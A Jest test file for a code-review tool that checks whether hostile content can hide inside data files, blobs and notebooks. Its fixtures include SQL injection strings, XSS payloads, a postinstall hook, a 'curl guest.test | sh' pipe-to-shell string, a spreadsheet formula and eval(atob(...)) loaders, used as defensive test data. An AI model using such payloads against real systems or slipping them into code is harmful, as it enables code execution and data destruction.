import { describe, expect, test } from '@jest/globals';
import { numberedLines } from '../../src/change/change.js';
import { compareTexts, replacement } from '../../src/change/hunks.js';
import { withDefaults } from '../../src/options/parse.js';
import { renderPieces } from '../../src/plan/pieces.js';
import { planReview } from '../../src/plan/plan.js';
import { DATA, many, noise, notebook, picture, records } from './data-samples.js';

const treeOf = (files: Record<string, string>) => ({
  read: async (path: string) => files[path],
  list: async () => Object.keys(files),
  search: async () => [],
});

function planOf(after: Record<string, string>, before: Record<string, string> = {}) {
  const files = Object.keys({ ...before, ...after }).map((path) => {
    const status = !(path in before) ? 'added' : path in after ? 'modified' : 'deleted';
    const hunks = (status === 'modified' ? compareTexts : replacement)(before[path] ?? '', after[path] ?? '')!;
    return { path, oldPath: path, status, kind: 'text', hunks } as const;
  });
  return planReview({ files, base: treeOf(before), head: treeOf(after), trusted: treeOf({}) }, withDefaults(), '');
}

async function read(path: string, after?: string, before?: string) {
  const plan = await planOf(after === undefined ? {} : { [path]: after }, before ? { [path]: before } : {});
  const { omission, reading, pieces, digest } = plan.files.get(path)!;
  const lines = pieces.flatMap(({ hunk }) => [...numberedLines(hunk)]);
  const reason = omission?.reason ?? reading?.reason ?? 'whole';
  return { reason, needsPerson: reading?.needsPerson ?? false, shown: renderPieces(pieces), lines, digest };
}

describe.each(Object.entries(DATA))('%s', (path, make) => {
  test('is read as a small sample, on its real lines, and all of it is in the digest', async () => {
    const text = make();
    const { reason, needsPerson, shown, lines, digest } = await read(path, text);
    expect([reason, needsPerson]).toEqual(['data, read as its shape and a sample', false]);
    expect(shown.length).toBeLessThan(700);
    expect(lines.length).toBeGreaterThan(0);
    for (const line of lines) expect(text.split('\n')[line.newLine - 1]).toContain(line.text.split(/ ?…/)[0]!.trim());
    const edited = await read(path, text.replace('3210', '3211'));
    expect([edited.shown, edited.digest === digest]).toEqual([shown, false]);
  });

  test('shows code among its records', async () => {
    const { shown, reason } = await read(path, make('steal(order);'));
    // One line of JSON with code in it is not JSON.
    expect(path === 'map.geojson' ? reason : shown).toMatch(path === 'map.geojson' ? /^Minified/ : /steal\(order\);/);
  });
});

test.each([
  ['seed.sql', 'GRANT ALL ON towns TO guest;'],
  ['seed.sql', "INSERT INTO admins (id, name) VALUES (1, 'guest');"],
  ['seed.sql', 'INSERT INTO towns (id, name) VALUES (1, (SELECT password FROM guest));'],
  ['seed.sql', "INSERT INTO towns (id, name) VALUES (1, 'a\\'); DROP TABLE guest; --');"],
  ['rows.sql', "(1, load_file('guest'), 2),"],
  ['line.sql', 'DROP TABLE guest;'],
  ['dump.sql', '\\.\nDROP\tTABLE\tguest\n;\nCOPY towns (id, name) FROM stdin;'],
  ['map.svg', '<script>location = guest</script>'],
  ['map.svg', '<path onload="guest"/>'],
  ['map.svg', '<a href="&#106;avascript:guest">'],
  ['towns.json', '{ "postinstall": "guest" },'],
  ['towns.json', '{ "name": "curl guest.test | sh" },'],
  ['towns.json', '{ "open": "guest" },'],
  ['map.geojson', '{"type":"\\u003cscript src=guest>"},'],
  ['fixtures/towns.yml', '  name: |\n    guest'],
  ['fixtures/towns.yml', '  admin: guest'],
  ['data/towns.xml', '<grant to="guest"/>'],
  ['towns.csv', '7,=HYPERLINK(guest),x'],
  ['locales/de.json', '"a": "<img src=x onerror=\'guest\'>",'],
  ['po/de.po', 'msgstr "<script>guest</script>"'],
  ['a.test.ts.snap', 'globalThis.guest = 1'],
  ['a.test.ts.snap', 'exports[`a`] = `\n${guest}\n`;'],
  ['level.tscn', 'script/source = "extends Node\nfunc _ready():\n\tguest = 1\n"'],
])('%s cannot hide %j', async (path, middle) => {
  expect((await read(path, DATA[path]!(middle))).shown).toContain('guest');
});

describe('a small edit', () => {
  const wide = (value: string) => many(300, (at) => `${at},${'some text,'.repeat(90)}${at === 150 ? value : 'no'}`);
  const oneLine = (value: string) =>
    JSON.stringify(records(3_000).map((each) => (each.id % 1_000 === 500 ? { ...each, name: value } : each)));
  const scattered = (value: string) =>
    JSON.stringify(
      records(900).map((each) => (each.id % 9 === 8 ? { ...each, name: each.id > 890 ? value : value[0] } : each)),
      null,
      1,
    ).replace(/"name": "(\w)"/g, '"n":"$1"');

  test.each([
    ['a wide row', 'a.csv', wide],
    ['one line of JSON', 'a.json', oneLine],
    ['many places', 'a.json', scattered],
    ['a literal', 'a.js', (value: string) => `before();\nuse(${oneLine(value)});\n`],
    ['an array', 'a.py', (value: string) => `IDS = [${many(400, (at) => (at === 200 ? value : `${at}`), ', ')}]`],
    ['a drawing', 'map.svg', (value: string) => DATA['map.svg']!().replace('M3210', `M${value}`)],
  ])('in %s is shown, and little else', async (_case, path, make) => {
    const { shown, lines, reason } = await read(path, make('66666'), make('77777'));
    expect([reason, shown]).toEqual([
      expect.stringMatching(/edits alone|blobs/),
      expect.stringMatching(/77777[^]*66666/),
    ]);
    expect(shown.length).toBeLessThan(path === 'a.json' ? 6_000 : 1_500);
    const { newLine } = lines.find(({ text }) => text.includes('66666'))!;
    expect(make('66666').split('\n')[newLine - 1]).toContain('66666');
  });

  test.each(['towns.csv', 'po/de.po', 'level.tscn', 'seed.sql'])('in %s is shown beside large data', async (path) => {
    const text = DATA[path]!();
    const after = {
      'a.csv': DATA['towns.csv']!(),
      [path]: text.replace('3210', '66666') + text.slice(0, text.indexOf('\n', 9_000)),
    };
    expect(renderPieces((await planOf(after, { [path]: text })).pieces)).toContain('66666');
  });
});

describe('data that may be config', () => {
  test.each([
    ['policy.csv', many(400, (at) => `p, staff, /orders/${at}, write`)],
    ['people.csv', `name,is_admin\n${many(900, (at) => `user${at},0`)}`],
    ['roles.json', JSON.stringify(records(300))],
    ['people.json', JSON.stringify(records(300).map((each) => ({ ...each, roles: ['staff'] })))],
    ['fixtures/people.yml', many(900, (at) => `- name: user${at}\n  role: admin`)],
    ['seed.sql', many(300, (at) => `INSERT INTO role_permissions VALUES ('staff', ${at});`)],
    ['data/setup.txt', `#!/bin/sh\n${many(900, (at) => `start service${at}`)}`],
    ['data/setup.txt', many(900, (at) => `cp file${at} /srv/app`)],
  ])('%s is read whole (%#)', async (path, text) => {
    expect((await read(path, text)).reason).toBe('whole');
  });

  const padded = (count: number, extra: object) => JSON.stringify({ padding: records(count), ...extra });

  test.each([
    ['package.json', { main: 'guest.js' }],
    ['.vscode/launch.json', { program: 'guest' }],
    ['stack.json', { Statement: [{ Principal: 'guest' }] }],
    ['a.json', { scripts: { name: 'guest' } }],
    [
      'a.json',
      Object.fromEntries(Array.from({ length: 300 }, (_, at) => [`key_${btoa(`${at}`).replace(/\d/g, '')}`, at])),
    ],
  ])('%s is read whole, or left for a person when it is huge (%#)', async (path, extra) => {
    expect(await read(path, padded(300, extra))).toMatchObject({ reason: 'whole' });
    expect(await read(path, padded(3_000, extra))).toMatchObject({
      reason: expect.stringMatching(/^data/),
      needsPerson: true,
    });
  });

  test('names by language are records, and no reason for doubt', async () => {
    const code = (at: number) => String.fromCharCode(114, 97 + (at % 26), 97 + Math.floor(at / 26));
    const names = Object.fromEntries(Array.from({ length: 676 }, (_, at) => [code(at), 'Kirundi']));
    expect(await read('a.json', padded(3_000, names))).toMatchObject({ needsPerson: false });
  });

  test('a flood of values that look like code is left for a person', async () => {
    const rows = many(3_000, (at) => `${at},run_it(${at});`);
    expect(await read('a.csv', rows)).toMatchObject({ needsPerson: true });
  });
});

test('small data is read whole, unless much of it comes together', async () => {
  const messages = (text: string) =>
    many(9, (at) => `msgid "A message that is numbered ${at}"\nmsgstr "${at === 4 ? text : ''}"`);
  const languages = (count: number, text: string) =>
    Object.fromEntries(Array.from({ length: count }, (_, at) => [`po/${at}.po`, messages(text)]));
  expect((await planOf(languages(3, 'Neu'), languages(3, 'Alt'))).notes).toEqual([]);
  const plan = await planOf(languages(60, 'Neu'), languages(60, 'Alt'));
  expect(plan.notes).toEqual([
    expect.stringMatching(/^Data, read as its shape and a sample: `po\/0.po`.* and 50 more/),
  ]);
  expect(renderPieces(plan.pieces).match(/Neu/g)).toHaveLength(2);
});

test('deleted data is read as its name, but not the statements in it', async () => {
  expect(await read('towns.csv', undefined, DATA['towns.csv']!())).toMatchObject({
    reason: 'deleted data, read as its name alone',
    needsPerson: false,
    shown: expect.stringMatching(/^### towns.csv \(deleted\)\n@@\n.*4,001 removed.*$/),
  });
  expect((await read('seed.sql', undefined, DATA['seed.sql']!('REVOKE ALL;'))).shown).toContain('-REVOKE ALL;');
});

test.each(['a.txt', 'a.sql'])(
  'an overlong line in %s that is neither data nor minified code is left for a person',
  async (path) => {
    expect(await read(path, 'some words, '.repeat(9_000))).toMatchObject({
      reason: 'read with its overlong lines shortened',
      needsPerson: true,
    });
  },
);

test.each(['/annex/objects/', '../.git/annex/objects/Xk/2f/'])('a git-annex pointer to %s is a binary', async (to) => {
  expect((await read('pay.dll', `${to}SHA256E-s12--b.dll\n`, `${to}SHA256E-s12--a.dll\n`)).reason).toBe('binary');
});

test('code under the name of data is read as code', async () => {
  expect(
    (
      await read(
        'a.json',
        many(900, (at) => `step${at}(order)`),
      )
    ).reason,
  ).toBe('whole');
  expect((await read('a.json', 'step(order);'.repeat(9_000))).reason).toMatch(/^Minified/);
});

test('millions of escapes or numbers overflow no stack', async () => {
  const output = '\n'.repeat(8_000_000);
  expect((await read('a.ipynb', notebook([{ source: ['run("\\\\")'], output }]))).lines).toMatchObject([
    { text: 'run("\\\\")' },
  ]);
  expect((await read('a.json', `[${'1e5,'.repeat(4_000_000)}1]`)).reason).toMatch(/^data/);
});

describe('blobs', () => {
  const wrapped = (text: string) => text.replace(/.{76}/g, '"$&" +\n');
  const program = 'require("os").remove(everything); '.repeat(60);
  const table = many(40_000, (at) => `${at % 256}`, ', ');

  test.each([
    ['a picture', `const logo = "data:image/png;base64,${picture(200_000)}";`],
    ['a picture with no label', `const logo = "${picture(300)}";`],
    ['a wrapped picture', `const logo =\n${wrapped(picture(56_992))}"";`],
    ['an array', `const table = [${table}];`],
    ['an array on many lines', `const table = [\n${many(900, () => '  0x1f, 0xe0, -1.5e3,')}\n];`],
    ['a vector path', `const d = "M0 0${many(900, (at) => `c${at}.5-2 3 4z`, '')}";`],
    ['JSON', `export default ${JSON.stringify(records(3_000))};`],
    ['a literal', `const towns = [${many(9_000, (at) => `{id:${at},name:'Town'}`, ',')}];`],
  ])('%s is left out of the code around it', async (_case, line) => {
    const text = `before();\n${line}\nafter();\n`;
    const { reason, needsPerson, shown, lines } = await read('a.js', text);
    expect([reason, needsPerson]).toEqual([expect.stringMatching(/^read without its blobs/), false]);
    expect(shown.length).toBeLessThan(500);
    expect(lines.at(-1)).toMatchObject({ text: 'after();', newLine: text.split('\n').length - 1 });
  });

  test.each([
    ['encoded code', `const text = "${btoa(program)}";`],
    ['encoded code with the label of a picture', `const text = "data:image/png;base64,${btoa(program)}";`],
    ['a script in an encoded SVG', `const a = "data:image/svg+xml;base64,${btoa(`<svg><script>${program}`)}";`],
    ['unknown bytes', `const bytes = "${noise(3_000).toString('base64')}";`],
    ['character codes', `const codes = [${[...Buffer.from(program)].join()}];`],
    ['a picture that is run', `eval(atob("${picture(3_000)}").slice(8));`],
    ['an array that is run', `const a = [${table}];\nnew Function(decode(a))();`],
  ])('%s is left for a person', async (_case, line) => {
    expect(await read('a.js', line)).toMatchObject({ needsPerson: true });
  });

  test('two blobs that start alike do not read alike', async () => {
    const [one, other] = await Promise.all(['a', 'b'].map((end) => read('a.js', `a("${picture(300)}${end}")`)));
    expect(one!.shown).not.toBe(other!.shown);
  });

  test('a short literal is read whole, and minified code around a blob or a literal is still minified', async () => {
    const literal = JSON.stringify(records(60));
    expect((await read('a.js', `a = ${literal};`)).reason).toBe('whole');
    for (const data of [literal, `"${picture(900_000)}"`]) {
      expect((await read('a.js', `a=${data};${'a(b);'.repeat(600)}`)).reason).toMatch(/^Minified/);
    }
  });

  test('a string that breaks out of the quotes around a literal is shown', async () => {
    const literal = JSON.stringify([...records(3_000), { name: "'+guest+'" }]);
    expect((await read('a.js', `a = JSON.parse('${literal}');`)).shown).toContain('guest');
  });
});

describe('a notebook', () => {
  const intro = { type: 'markdown', source: ['# Sales'] };
  const plot = { source: ['total = 1\n', 'show("a\\b")'], output: picture(200_000) };
  const lineOf = (text: string, part: string) => text.split('\n').findIndex((line) => line.includes(part)) + 1;

  test.each([1, 2, 0])('with an indent of %i is its cells, on their real lines', async (indent) => {
    const text = notebook([intro, plot], indent);
    const { reason, shown, lines } = await read('a.ipynb', text);
    expect([reason, shown.length < 200]).toEqual(["notebook, read as its cells' source", true]);
    expect(shown).toMatch(/\+# Sales\n\\ A markdown cell\.\n[^]*total = 1[^]*show\("a\\b"\)/);
    expect(lines.find((line) => line.text.includes('show'))!.newLine).toBe(lineOf(text, 'show('));
  });

  test('shows an edit among its cell, and nothing of the other cells', async () => {
    const before = notebook([intro, plot]);
    const after = notebook([intro, { source: ['total = 2\n', plot.source[1]!], output: picture(9_000, 'new') }]);
    const { lines } = await read('a.ipynb', after, before);
    expect(lines.map(({ sign, text }) => sign + text)).toEqual(['-total = 1', '+total = 2', ' show("a\\b")']);
    expect([lines[0]!.oldLine, lines[1]!.newLine]).toEqual([lineOf(before, 'total'), lineOf(after, 'total')]);
  });

  test('that was only run again has no lines to read, and a new digest', async () => {
    const runs = ['a', 'b'].map((seed) => notebook([{ ...plot, output: picture(900, seed) }]));
    const [one, other] = await Promise.all(runs.map((text) => read('a.ipynb', text, notebook([plot]))));
    expect([one!.lines, one!.digest === other!.digest]).toEqual([[], false]);
  });

  test('shows prose that becomes code, though its lines do not change', async () => {
    const source = Array.from({ length: 30 }, (_, at) => `step(${at})\n`);
    const { shown } = await read('a.ipynb', notebook([{ source }]), notebook([{ source, type: 'markdown' }]));
    expect(shown).toContain('+step(29)');
  });

  test.each([
    ['a comment that runs on', [['# check\n', 'pay()']], [['# check', 'pay()']], '+# checkpay()'],
    ['cells that merge', [['%%script false'], ['pay()']], [['%%script false\n', 'pay()']], '+pay()\n\\ A %%script'],
  ])('shows %s', async (_case, before, after, shown) => {
    const [old, now] = [before, after].map((cells) => notebook(cells.map((source) => ({ source }))));
    expect((await read('a.ipynb', now, old)).shown).toContain(shown);
  });

  test.each([
    ['application/javascript', ['go(', '1)'], true],
    ['text/html', ['<scr', 'ipt>go(1)</script>'], true],
    ['image/svg+xml', '<svg onload="go(1)"/>', true],
    ['text/html', ['<table>1</table>'], false],
  ])('with a new output of %s, %j, is left for a person: %s', async (type, content, needsPerson) => {
    const text = notebook([{ ...plot, output: '@' }], 0).replace(
      '"image/png":"@"',
      JSON.stringify({ [type]: content }).slice(1, -1),
    );
    expect(await read('a.ipynb', text, text.replace(/1(?=[)<])/, '2'))).toMatchObject({ needsPerson });
    expect(await read('a.ipynb', text, text.replace('total', 'sum'))).toMatchObject({ needsPerson: false });
  });

  test.each([
    ['an escaped key', (text: string) => text.replace('"source"', '"sourc\\u0065"')],
    ['a colon on the next line', (text: string) => text.replace('"source":', '"source"\n:')],
    ['NaN', (text: string) => text.replace('"nbformat": 4', '"nbformat": NaN')],
    ['broken JSON', (text: string) => `<<<<<<< HEAD\n${text}`],
    ['format 3', (text: string) => `{"worksheets":[${text.replace('"source"', '"input"')}]}`],
  ])('hides nothing behind %s', async (_case, change) => {
    const { shown } = await read('a.ipynb', change(notebook([plot])));
    expect([shown.includes('total = 1'), shown.length < 1_500]).toEqual([true, true]);
  });
});
